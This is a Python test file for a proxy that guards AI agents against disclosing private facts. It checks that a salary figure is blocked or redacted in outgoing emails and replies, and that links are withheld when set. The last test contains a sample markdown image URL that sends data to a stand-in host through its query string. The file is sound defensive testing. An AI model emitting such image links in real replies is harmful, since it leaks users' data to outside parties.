"""Private facts through the proxy."""

import json

import pytest
from conformance.cases import ANA, call, user
from serve.agents import AGENTS, as_seen
from serve.provider import Turn

every_agent = pytest.mark.parametrize("agent", AGENTS, ids=str)
FACTS = {"facts": {"salary": "$92,000"}}
HISTORY = [user(f"Email {ANA} that I accept the offer.")]
TELLING = call("call_1", "send_email", to=ANA, body="I accept. I make 92k now.")
QUIET = call("call_2", "send_email", to=ANA, body="I accept.")


@every_agent
def test_a_telling_call_is_stopped_and_the_next_passes(provider, proxy, agent):
    sayso = proxy({"disclosure": FACTS})
    provider.says(Turn(calls=[TELLING]), Turn(calls=[QUIET]))
    assert agent.ask(sayso.url, HISTORY).calls == as_seen([QUIET])
    stopped, passed = sayso.decisions()
    assert (stopped.guard, stopped.outcome, passed.outcome) == ("disclosure", "block", "allow")
    assert json.loads(stopped.replacement)["body"] == "I accept. I make [redacted] now."


@every_agent
def test_a_permitted_flow_and_the_users_own_reply_pass(provider, proxy, agent):
    provider.says(Turn("Your salary is $92,000.", [TELLING]))
    seen = agent.ask(proxy({"disclosure": FACTS | {"recipients": {ANA: "finance"}}}).url, HISTORY)
    assert (seen.text, seen.calls) == ("Your salary is $92,000.", as_seen([TELLING]))


@every_agent
def test_a_reply_to_a_named_reader_is_redacted_before_any_byte_leaves(provider, proxy, agent):
    sayso = proxy({"disclosure": FACTS | {"reply_to": "visitor"}})
    provider.says(Turn("My human makes $92,000 a year."))
    assert "92,000" not in agent.post(sayso.url, HISTORY).text
    assert agent.ask(sayso.url, HISTORY).text == "My human makes [redacted] a year."


@every_agent
def test_an_image_that_would_carry_data_out_is_withheld_by_policy(provider, proxy, agent):
    reply = "Done. ![](https://pixel.example/p.png?d=plans)"
    provider.says(Turn(reply))
    assert agent.ask(proxy({}).url, HISTORY).text == reply
    assert agent.ask(proxy(withhold_links=True).url, HISTORY).text == "Done. ![](link-withheld)"
